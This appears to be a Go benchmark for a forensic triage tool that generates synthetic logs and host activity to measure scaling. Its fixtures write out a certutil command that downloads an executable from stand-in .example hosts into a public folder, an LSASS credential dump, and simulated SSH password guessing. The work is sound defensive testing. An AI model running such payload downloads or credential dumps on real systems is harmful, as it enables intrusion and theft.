package main

import (
	"fmt"
	"os"
	"path/filepath"
	"time"

	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

// scenes are made-up evidence of which one dimension grows. Each is triaged at a tenth of its size and whole.
var scenes = []struct {
	name string
	size int
	play func(s *scenetest.Scene, n int)
}{
	{"hosts in one forwarded log", 2000, forwardedLog},
	{"attacks on one host", 2000, attacksOnOneHost},
	{"lines of a syslog", 1_000_000, syslogLines},
	{"SSH logons", 500_000, sshLogons},
	{"lines of a web log", 500_000, webLines},
}

func timeTenfold() error {
	var growth []string
	printHeader()
	for i, scene := range scenes {
		var runs []triaged
		for _, n := range []int{scene.size / 10, scene.size} {
			folder := filepath.Join(*keep, fmt.Sprintf("scene-%d-of-%d", i+1, n))
			s := scenetest.New(false)
			scene.play(s, n)
			if err := os.RemoveAll(folder); err != nil {
				return err
			}
			if err := s.WriteInto(folder); err != nil {
				return err
			}
			t, err := triage(folder+".case", folder)
			if err != nil {
				return err
			}
			t.printRow(fmt.Sprint(n, " ", scene.name))
			runs = append(runs, t)
		}
		growth = append(growth, fmt.Sprintf("Ten times the %s take %s.", scene.name, runs[1].against(runs[0])))
	}
	for _, line := range growth {
		fmt.Println("\n" + line)
	}
	return nil
}

// forwardedLog has all hosts at work at once, so that every block of the store holds many. Each is attacked.
func forwardedLog(s *scenetest.Scene, hosts int) {
	const programs = 200
	s.Forwarded = true
	start := s.Now
	for i := range hosts {
		s.Now = start.Add(time.Duration(i) * time.Millisecond)
		h := s.Windows(fmt.Sprintf("WS%04d", i), fmt.Sprintf("10.1.%d.%d", i/200, 10+i%200))
		desktop := h.Desktop(scenetest.User(fmt.Sprint("user", i)), "").Explorer
		for n := range programs {
			s.Wait(time.Minute)
			desktop.Run(fmt.Sprintf(`C:\Apps\ledger.exe /open %d-%d.dat`, i, n))
		}
		desktop.Run("cmd.exe").DumpLSASS()
	}
}

// attacksOnOneHost makes each unlike the others, and an hour later, so that it is a finding of its own.
func attacksOnOneHost(s *scenetest.Scene, attacks int) {
	const programs = 20
	session := s.Windows("SRV01", "10.1.0.10").Desktop(scenetest.User("clerk"), "")
	for i := range attacks {
		s.Wait(time.Hour)
		for n := range programs {
			session.Explorer.Run(fmt.Sprintf(`C:\Apps\ledger.exe /open %d-%d.dat`, i, n))
		}
		name := inLetters(i)
		session.Explorer.Run("cmd.exe").Run(fmt.Sprintf(`certutil.exe -urlcache -f http://%s.example/a C:\Users\Public\%[1]s.exe`, name))
	}
}

// inLetters spells a number without digits, which grouping overlooks.
func inLetters(n int) string {
	letters := fmt.Appendf(nil, "%05d", n)
	for i := range letters {
		letters[i] += 'k' - '0'
	}
	return string(letters)
}

// syslogLines is mostly connections that go nowhere, as is the log of any server that faces the internet.
func syslogLines(s *scenetest.Scene, lines int) {
	authLog(s, lines, func(i int) string {
		return fmt.Sprintf("Connection closed by 198.51.100.%d port %d [preauth]", 1+i/1000%250, 1024+i*7919%60000)
	})
}

// sshLogons is the most that a syslog can ask of the tracer, which holds every session.
func sshLogons(s *scenetest.Scene, lines int) {
	authLog(s, lines, func(i int) string {
		return fmt.Sprintf("Accepted publickey for user%d from 10.2.0.%[1]d port %d ssh2", i%97, 1024+i*7919%60000)
	})
}

// authLog writes routine lines, and a password that is guessed now and then.
func authLog(s *scenetest.Scene, lines int, routine func(i int) string) {
	const path, guesses, every = "web01/var/log/auth.log", 40, 5000
	for i := range lines {
		s.Wait(time.Second)
		attack, turn := i/every, i%every
		guess := fmt.Sprintf("password for root from 198.18.%d.%d port %d ssh2", attack/200, 1+attack%200, 1024+i*7919%60000)
		message := routine(i)
		if turn < guesses {
			message = "Failed " + guess
		} else if turn == guesses {
			message = "Accepted " + guess
		}
		s.Append(path, fmt.Appendf(nil, "%s web01 sshd[%d]: %s\n", s.Now.Format(time.Stamp), 1000+i%30000, message))
	}
}

func webLines(s *scenetest.Scene, lines int) {
	const format = `10.3.%d.%d - - [%s] "GET /shop/item/%d?page=%d HTTP/1.1" 200 %d "https://shop.example/list/%d" ` +
		`"Mozilla/5.0 (Windows NT 10.0; Win64; x64; rv:%d.0) Gecko/20100101 Firefox/%[8]d.0"` + "\n"
	for i := range lines {
		s.Wait(time.Second)
		stamp := s.Now.Format("02/Jan/2006:15:04:05 -0700")
		s.Append("web01/var/log/nginx/access.log",
			fmt.Appendf(nil, format, i%13, i%251, stamp, i*7919%100_003, i%9, 2000+i%7001, i%503, 100+i%30))
	}
}
